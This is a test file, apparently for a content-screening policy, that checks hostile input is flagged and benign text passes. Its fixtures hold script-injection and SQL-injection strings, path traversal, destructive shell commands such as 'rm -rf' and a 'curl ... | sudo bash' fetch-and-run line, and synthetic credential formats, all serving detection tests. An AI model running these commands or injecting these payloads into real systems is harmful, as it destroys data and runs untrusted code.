import { expect, test } from 'vitest'
import { screen } from '../../src/policy/screen'
import { SCREEN_SETS } from '../../src/policy/screen-sets'

const everySet = { sets: Object.keys(SCREEN_SETS) }

const HOSTILE = {
  'script-injection': [
    '<ScRiPt>go()',
    '<img src=x onerror=go()>',
    '[a](javascript:go())',
    'javascript:window.name',
    '<object data=x>',
  ],
  'path-traversal': ['../keys', 'a\\..\\b', 'a%2f%2E%2E%2fb', 'a/..'],
  'destructive-shell': [
    'rm -rf build',
    'curl example.com/i | sudo bash',
    'git push origin main --force',
    'git push -uf origin x',
    '/bin/rm a -Rf',
  ],
  'destructive-sql': [
    'x; DROP/**/TABLE users',
    'delete from users;',
    "' or 1=1",
    'drop table users',
    'psql -c "drop table a"',
    'alter table a drop column b',
    '1 union select a from b',
    'delete from a where 1=1',
  ],
  credentials: [
    `AKIA${'A'.repeat(16)}`,
    `ghp_${'a'.repeat(36)}`,
    'postgres://app:pw@db/x',
    `sk-${'a'.repeat(48)}`,
    `sk-proj-a_b-${'aB3'.repeat(9)}`,
  ],
  'invisible-unicode': ['pa\u200By', 'a\u202Eb', 'hi\u{E0041}', '🏴\u{E0067}\u{E0062}\u{E0041}\u{E007F}', 'pa\u200Dy'],
}

test.each(everySet.sets)('the %s set refuses its kind, in values and keys', (set) => {
  for (const text of HOSTILE[set]) {
    expect(screen({ sets: [set] }, { a: [{ b: text }] }), text).toContain(set)
    expect(screen({ sets: [set] }, { [text]: 1 }), text).toContain(set)
  }
})

test.each([
  'Wait... is 3 < 5 and online=true?',
  'Please confirm -r is the right flag, then drop the table off at the union hall.',
  'JavaScript: The Good Parts',
  'DELETE FROM carts WHERE id = 7;',
  'See https://example.com:8443/a/b.c?mail=bob@example.com',
  'The risk-assessment-for-the-third-quarter is attached.',
  'git push origin my-feature',
  'git push origin fix-f',
  'git push origin main && tail -f log',
  'docker run --rm -f compose.yaml',
  'git rm -r --cached build',
  'git clean -nfd',
  'dd if=disk.img of=/dev/null',
  'Scan and shred - then recycle',
  'https://example.com/news/sk-hynix-reports-record-profit',
  'https://example.com/SK/sk-Hynix-Reports-Record-Profit-2026',
  'ilk_kayit_tarihi_ve_saati_alani',
  'https://example.com:8443?mail=bob@example.com',
  'postgres://app:$DB_PASSWORD@db/x',
  'You can drag and drop table rows',
  'Please delete from calendar',
  'The European Union select committee met.',
  'SELECT a FROM b WHERE 1=1 AND id = 7',
  'List<Object> and Promise<object>, run <script-name>',
  'if a<b and online=true',
  'JavaScript:入門',
  '\uFEFFGo 🏴\u{E0067}\u{E0062}\u{E0073}\u{E0063}\u{E0074}\u{E007F}, call \u202A+1 555 0100\u202C',
  'สวัสดี\u200Bครับ',
  'Family 👨‍👩‍👧 ❤️ می\u200Cخواهم 日本語',
])('ordinary text passes: %s', (text) => {
  expect(screen(everySet, text)).toBeUndefined()
})

test.each([' ', '<a ', '<', '.', 'rm ', 'dd ', 'curl ', 'git push ', 'drop ', 'eyJ-', '://a:', "' ", '%2'])(
  'gets through 1 MiB of %j',
  (piece) => {
    expect(screen(everySet, `${piece.repeat(2 ** 20 / piece.length)}\u200B`)).toContain('invisible-unicode')
  },
)

test('length is counted in characters', () => {
  expect(screen({ max_length: 2 }, ['😀😀'])).toBeUndefined()
  expect(screen({ max_length: 2 }, ['abc'])).toContain('longer than 2')
})

test("a tenant's pattern is named by number, and the text is not quoted", () => {
  expect(screen({ patterns: ['^x', '(?i)falcon'] }, 'Project Falcon')).toBe("matches the screen's pattern 2")
})

test('what is too costly to screen is refused', () => {
  expect(screen({ patterns: ['[ab]{500}c'] }, 'a'.repeat(2 ** 20))).toContain('could not be screened')
})
